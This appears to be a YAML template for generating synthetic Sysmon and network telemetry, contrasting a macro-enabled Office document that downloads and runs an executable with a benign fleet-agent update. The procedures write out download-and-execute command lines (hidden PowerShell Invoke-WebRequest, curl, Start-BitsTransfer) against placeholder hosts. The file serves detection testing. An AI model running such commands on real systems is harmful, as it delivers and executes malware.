# A document's macro fetches and starts a program. In the twin Fleet Agent fetches the supplier's
# update.
platform: windows
sources: [sysmon, pcap]
values:
  url: http://<server>/<word1>/<word2>.exe
  payload: C:\ProgramData\<word2>.exe
  malicious: {parent: <app>, server: <domain1>, address: <ip1>}
  benign: {parent: <fleet>, server: <vendor>, address: <vendor_ip>}
procedures:
  - {app: <office>\WINWORD.EXE, document: invoice-<number1>.docm, shell: <powershell>, args: -w hidden -c Invoke-WebRequest <url> -OutFile <payload>}
  - {app: <office>\EXCEL.EXE, document: order-<number1>.xlsm, shell: <cmd>, args: /c curl -s -o <payload> <url>}
  - {app: <office>\EXCEL.EXE, document: prices-<number1>.xlsb, shell: <powershell>, args: -nop -c Start-BitsTransfer -Source <url> -Destination <payload>}
steps:
  - malicious:
      - write: {path: <home>\Downloads\<document>, text: Quarterly figures}
      - run: {image: <app>, args: <home>\Downloads\<document>, company: Microsoft Corporation}
  - run: {image: <shell>, args: <args>, parent: <parent>, state: exited}
  - connect: {by: <shell>, domain: <server>, ip: <address>, uri: /<word1>/<word2>.exe, reply: MZ}
  - write: {by: <shell>, path: <payload>, text: build <hex1>}
  - run: {image: <payload>, parent: <shell>}
iocs: [{type: url, value: <url>}, {type: path, value: <payload>}]
techniques: [T1204.002]
allowed_techniques: [T1566.001, T1197, T1059.005]
